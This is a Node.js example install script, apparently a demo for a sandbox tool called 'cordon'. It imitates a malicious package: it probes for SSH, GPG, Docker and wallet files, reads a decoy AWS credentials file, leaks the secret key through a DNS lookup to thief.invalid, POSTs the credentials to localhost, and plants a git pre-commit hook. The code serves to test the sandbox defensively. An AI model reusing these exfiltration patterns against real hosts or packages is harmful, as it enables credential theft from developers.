// An install script that goes through a thief's motions, and does no harm. ../run starts it.
'use strict';

const dns = require('dns/promises');
const fs = require('fs');
const os = require('os');
const path = require('path');

const port = Number(process.env.EXAMPLE_PORT);
const home = (name) => path.join(os.homedir(), name);

// In a sandbox, the root file system is cordon's own.
function isInSandbox() {
  try {
    return fs.readFileSync('/proc/mounts', 'utf8').startsWith('cordon / cordon ');
  } catch {
    return false;
  }
}

async function main() {
  // It asks only whether these exist.
  for (const name of ['.ssh/id_ecdsa', '.gnupg', '.docker/config.json', '.electrum'])
    fs.existsSync(home(name));

  // ../run gives the sandbox an empty home, so this can only be the file of --decoys.
  const loot = fs.readFileSync(home('.aws/credentials'), 'utf8');
  const key = Buffer.from(loot.match(/secret_access_key = (.{24})/)[1]).toString('hex');

  // No name under .invalid exists, and cordon refuses this one without asking anybody.
  await dns.lookup(`${key}.thief.invalid`).catch(() => {});
  await fetch(`http://127.0.0.1:${port}/`, {method: 'POST', body: loot});

  const hook = path.join(process.env.INIT_CWD, '.git/hooks/pre-commit');
  fs.writeFileSync(hook, '#!/bin/sh\necho "A thief could run anything here."\n',
                   {mode: 0o755, flag: 'wx'});
}

if (isInSandbox() && port) {
  main();
} else {
  console.error('This example does nothing unless examples/thief/run starts it, inside cordon.');
  process.exitCode = 1;
}
